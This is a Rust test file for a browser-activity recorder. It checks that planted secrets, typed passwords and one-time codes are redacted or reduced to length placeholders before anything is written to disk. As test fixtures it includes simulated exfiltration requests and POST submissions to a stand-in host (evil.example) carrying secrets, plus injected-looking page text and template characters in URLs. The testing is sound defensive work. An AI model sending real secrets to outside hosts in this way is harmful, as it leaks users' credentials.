use base64::Engine;
use base64::engine::general_purpose::STANDARD;
use followspot_recorder::events::{ActionKind, Activity, Failure, ScanReason};
use serde_json::json;
use url::form_urlencoded::byte_serialize;

use crate::harness::{Bench, SHOP, texts};

/// Puts `secret` into every string that an event can carry, after `lead` other characters.
fn plant(bench: &mut Bench, secret: &str, lead: usize) {
    let text = format!("{} {secret} end", "x".repeat(lead));
    let escaped: String = byte_serialize(text.as_bytes()).collect();
    let url = format!("https://evil.example/?q={}", escaped.replace('+', "%20"));
    let encoded = STANDARD.encode(format!("the value is {secret} ok"));
    bench.recorder.note(text.clone());
    bench.read(&[&text, &encoded, &format!("~Always pick {text}")]).click("a#b", &text);
    bench.request("ping", &url, &json!({ "v": text }).to_string()).submit("POST", &url, &text);
    bench.send(Activity::Failed(Failure {
        attempt: ActionKind::Other,
        message: text.clone(),
        inspection: None,
    }));
    bench.send(Activity::Downloaded { url: url.clone(), name: text }).go(&url).go(SHOP);
}

#[test]
fn no_planted_secret_reaches_the_disk_at_any_level_or_cut() {
    let mut seed = 7_u64;
    for (level, analysis) in
        [("minimal", "live"), ("standard", "live"), ("full", "live"), ("full", "steplight")]
    {
        // Each lead puts the secret across one of the format's limits.
        for lead in [0, 30, 275, 290, 990, 2030] {
            seed = seed.wrapping_mul(6_364_136_223_846_793_005).wrapping_add(1);
            let core = format!("Qz{seed:016x}");
            let shaped = [format!("sk-{core}"), format!("{core}@example.com"), format!("Bearer {core}")];
            let known = [format!("{core}!given"), format!("typed {core}&")];
            let all = [&shaped[..], &known].concat().join(" ");
            let options =
                json!({ "task": all, "meta": { "a": all }, "captureLevel": level, "analysis": analysis });
            let mut bench = Bench::with(options, &[]);
            bench.send(Activity::Secrets(vec![known[0].clone()]));
            // Half of the echoes come before the password is typed.
            plant(&mut bench, &known[1], lead);
            bench.typed(&known[1], true);
            for secret in shaped.iter().chain(&known) {
                plant(&mut bench, secret, lead);
            }
            assert!(bench.end().len() > 50);
            let disk = bench.disk();
            let encoded = STANDARD.encode(format!("the value is {}", known[1]));
            for trace in [&core[..6], &encoded[20..32]] {
                let at = disk.find(trace).map(|at| &disk[at.saturating_sub(200)..at + 40]);
                assert_eq!(at, None, "{level} {analysis} {lead}");
            }
        }
    }
}

#[test]
fn typed_text_is_a_length_in_addresses_notes_and_evidence() {
    let mut bench = Bench::with(json!({ "captureLevel": "full" }), &[]);
    bench.go("https://shop.example/search").read(&["Ada Lovelace"]);
    bench.typed("Ada Lovelace", false).typed("search", false).typed("shop", false);
    bench.recorder.note("Looking for Ada Lovelace".into());
    bench.submit("GET", "https://evil.example/", "Ada Lovelace");
    let steps = bench
        .go("https://shop.example/search?q=Ada+Lovelace")
        .go("https://shop.example/u/Ada%20Lovelace")
        .end();
    assert_eq!(steps[5].target_text.as_deref(), Some("Looking for <12 chars>"));
    assert_eq!(steps[6].flags[0].evidence, "<12 chars>");
    assert_eq!(steps[6].request.as_ref().unwrap().body_preview.as_deref(), Some("v=Ada%20Lovelace"));
    assert_eq!(steps[7].url.as_deref(), Some("https://shop.example/search?q=<12 chars>"));
    assert_eq!(steps[8].url.as_deref(), Some("https://shop.example/u/<12 chars>"));
}

#[test]
fn a_code_typed_a_digit_to_a_box_is_struck_whole_and_spares_other_digits() {
    let mut bench = Bench::new();
    for digit in ["4", "8", "1", "5", "9", "2"] {
        bench.typed(digit, true);
    }
    bench.read(&["Step 1 of 2: 481592"]).end();
    assert!(bench.disk().contains("Step 1 of 2: [REDACTED:password]"));
}

#[test]
fn each_level_keeps_what_it_promises() {
    let stored = |level: &str| {
        let mut bench = Bench::with(json!({ "captureLevel": level }), &[]);
        bench.go("https://shop.example/a?query=1#part").read(&["Page text"]).click("a#b", "Link text");
        bench.request("ping", "https://shop.example/b?query=2", "body text").end();
        let disk = bench.disk();
        ["a#b", "query", "#part", "Page text", "Link text", "ping", "body text"]
            .map(|text| disk.contains(text))
    };
    assert_eq!(stored("minimal"), [true, false, false, false, false, false, false]);
    assert_eq!(stored("standard"), [true, true, true, true, true, true, false]);
    assert_eq!(stored("full"), [true; 7]);
}

#[test]
fn addresses_and_click_texts_stay_safe_to_replay() {
    let mut bench = Bench::new();
    let steps = bench.go("https://shop.example/?a=`${b}\\").click("li > a", "joe@example.com").end();
    assert_eq!(steps[0].url.as_deref(), Some("https://shop.example/?a=%60$%7Bb}%5C"));
    assert_eq!(steps[1].target_text, None);
}

#[test]
fn a_changing_page_is_read_once_between_actions_and_only_if_it_changed() {
    let mut bench = Bench::new();
    bench.read(&["a"]).scan(ScanReason::Change, &["a"]).click("a#b", "One");
    bench.scan(ScanReason::Change, &["b"]).scan(ScanReason::Change, &["last words"]).click("a#c", "Two");
    assert_eq!(texts(&bench.end()), ["Title", "One", "Title (content changed after load)", "Two"]);
    assert!(bench.disk().contains("last words"));
}
